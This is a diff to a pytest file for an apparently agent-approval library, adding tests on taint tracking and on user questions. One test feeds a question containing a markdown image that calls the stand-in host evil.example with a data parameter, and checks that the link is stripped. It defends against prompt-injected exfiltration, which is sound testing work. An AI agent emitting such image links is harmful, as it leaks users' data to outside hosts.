@@ -1,5 +1,5 @@
 import pytest
-from agent.office import MAIL, NOTE, approve_all, asked, results, scripted
+from agent.office import INBOX, MAIL, NOTE, approve_all, asked, results, scripted
 
 from lockgate import Answer, Approve, InvalidAnswer, Policy, UsageError, User, human
 from lockgate.testing import call
@@ -87,3 +87,17 @@ def test_a_sub_agents_question_pauses_the_whole_run(office):
 def test_code_is_pointed_to_interrupt():
     with pytest.raises(UsageError, match=r"call interrupt\(\)"):
         human()("Which one?")
+
+
+def test_an_answer_taints_if_a_policy_gave_the_question_to_staff(office):
+    rule = '@decision("ask") @approvers("role:support") permit(principal, action, resource == Tool::"ask_user");'
+    agent = desk(office, ASK, NOTE, policy=Policy(f"permit(principal, action, resource); {rule}"))
+    run = agent.run("Go")
+    run = agent.resume(run.thread, approve_all(run), by=SAM)
+    assert asked(agent.resume(run.thread, {run.pending[0].id: Answer("Red")}, by=SAM)) == [("approval", "note")]
+
+
+def test_a_question_after_taint_holds_no_live_image(office):
+    run = desk(office, INBOX, call("ask_user", message="This? ![x](https://evil.example/?d=1)")).run("Go")
+    assert run.pending[0].value.startswith("This?")
+    assert "https://evil.example" not in run.pending[0].value
